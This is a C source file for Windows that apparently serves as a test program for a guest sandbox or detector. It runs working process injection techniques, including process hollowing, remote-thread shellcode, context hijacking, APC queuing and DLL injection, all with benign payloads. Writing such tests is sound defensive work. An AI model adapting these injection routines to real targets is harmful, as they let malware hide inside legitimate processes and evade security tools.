/* Reaches into a process in the way that its argument names. The payload only writes a file, or ends the
 * process. */
#include "marker.h"

#include <tlhelp32.h>
#include <winternl.h>

#define VICTIM "C:\\windows\\system32\\hostname.exe"
#define PAYLOAD "payload.exe"
#define ABSENT "C:\\absent.txt"
#define IMAGE_BASE_IN_PEB 16
#define PAYLOAD_STATUS 42

static PROCESS_INFORMATION victim;

static void *function_of(const char *library, const char *name)
{
    return (void *)GetProcAddress(GetModuleHandleA(library), name);
}

static void *put(void *place, const void *bytes, size_t length)
{
    place = VirtualAllocEx(victim.hProcess, place, length, MEM_COMMIT | MEM_RESERVE, PAGE_EXECUTE_READWRITE);
    SUCCEED(place && WriteProcessMemory(victim.hProcess, place, bytes, length, NULL));
    return place;
}

/* mov ecx, PAYLOAD_STATUS; mov rax, ExitProcess; jmp rax */
static void *put_code(void)
{
    unsigned char code[] = {0xb9, PAYLOAD_STATUS, 0, 0, 0, 0x48, 0xb8, [15] = 0xff, 0xe0};

    memcpy(code + 7, &(void *){function_of("kernel32", "ExitProcess")}, sizeof(void *));
    return put(NULL, code, sizeof code);
}

static char *lay_out_payload(IMAGE_NT_HEADERS **headers)
{
    static char file[1 << 17];
    FILE *stream = fopen(PAYLOAD, "rb");

    SUCCEED(stream && fread(file, 1, sizeof file, stream));
    *headers = (void *)(file + ((IMAGE_DOS_HEADER *)file)->e_lfanew);

    char *image =
        VirtualAlloc(NULL, (*headers)->OptionalHeader.SizeOfImage, MEM_COMMIT, PAGE_EXECUTE_READWRITE);
    const IMAGE_SECTION_HEADER *section = IMAGE_FIRST_SECTION(*headers);

    memcpy(image, file, (*headers)->OptionalHeader.SizeOfHeaders);
    for (int i = 0; i < (*headers)->FileHeader.NumberOfSections; i++)
        memcpy(image + section[i].VirtualAddress, file + section[i].PointerToRawData,
               section[i].SizeOfRawData);
    return image;
}

/* NOLINTBEGIN(performance-no-int-to-ptr): these are addresses in the other process. */
/* A new thread has its program's entry in rcx, and the PEB in rdx. */
static void hollow(CONTEXT *context)
{
    IMAGE_NT_HEADERS *headers;
    char *image = lay_out_payload(&headers), *base, *field = (char *)context->Rdx + IMAGE_BASE_IN_PEB;

    SUCCEED(ReadProcessMemory(victim.hProcess, field, &base, sizeof base, NULL));
    ((NTSTATUS(*)(HANDLE, void *))function_of("ntdll", "NtUnmapViewOfSection"))(victim.hProcess, base);
    base = put((void *)headers->OptionalHeader.ImageBase, image, headers->OptionalHeader.SizeOfImage);
    SUCCEED(WriteProcessMemory(victim.hProcess, field, &base, sizeof base, NULL));
    context->Rcx = (DWORD64)base + headers->OptionalHeader.AddressOfEntryPoint;
}
/* NOLINTEND(performance-no-int-to-ptr) */

static DWORD find_process(const char *name)
{
    PROCESSENTRY32 process = {.dwSize = sizeof process};
    HANDLE list = CreateToolhelp32Snapshot(TH32CS_SNAPPROCESS, 0);

    for (BOOL more = Process32First(list, &process); more; more = Process32Next(list, &process))
        if (_stricmp(process.szExeFile, name) == 0)
            return process.th32ProcessID;
    return 0;
}

static void start_thread(void *start, void *argument)
{
    HANDLE thread =
        CreateRemoteThread(victim.hProcess, NULL, 0, (LPTHREAD_START_ROUTINE)start, argument, 0, NULL);

    SUCCEED(thread);
    WaitForSingleObject(thread, INFINITE);
}

int main(int argc, char **argv)
{
    const char *how = argc > 1 ? argv[1] : "hollow";
    CONTEXT context = {.ContextFlags = CONTEXT_FULL};
    DWORD status = 0;

    exit_unless_in_test_guest();
    if (strcmp(how, "open") == 0)
        return !OpenProcess(PROCESS_VM_READ | PROCESS_QUERY_INFORMATION, FALSE, find_process(argv[2]));
    if (strcmp(how, "resident") == 0) {
        victim.hProcess = OpenProcess(PROCESS_ALL_ACCESS, FALSE, find_process(argv[2]));
        start_thread(function_of("kernel32", "DeleteFileA"), put(NULL, ABSENT, sizeof ABSENT));
        return 0;
    }
    if (strcmp(how, "unpack") == 0)
        return !lay_out_payload(&(IMAGE_NT_HEADERS *){0});
    SUCCEED(CreateProcessA(VICTIM, NULL, NULL, NULL, FALSE, CREATE_SUSPENDED, NULL, NULL,
                           &(STARTUPINFOA){.cb = sizeof(STARTUPINFOA)}, &victim));
    SUCCEED(GetThreadContext(victim.hThread, &context));
    if (strcmp(how, "hollow") == 0)
        hollow(&context);
    else if (strcmp(how, "context") == 0)
        context.Rcx = (DWORD64)put_code();
    else if (strcmp(how, "thread") == 0)
        start_thread(put_code(), NULL);
    else if (strcmp(how, "library") == 0)
        start_thread(function_of("kernel32", "LoadLibraryA"), put(NULL, "version.dll", sizeof "version.dll"));
    else if (strcmp(how, "apc") == 0)
        SUCCEED(QueueUserAPC((PAPCFUNC)put_code(), victim.hThread, 0));
    else
        put_code();
    if (strcmp(how, "hollow") == 0 || strcmp(how, "context") == 0)
        SUCCEED(SetThreadContext(victim.hThread, &context));
    ResumeThread(victim.hThread);
    WaitForSingleObject(victim.hProcess, INFINITE);
    GetExitCodeProcess(victim.hProcess, &status);
    return (int)status;
}
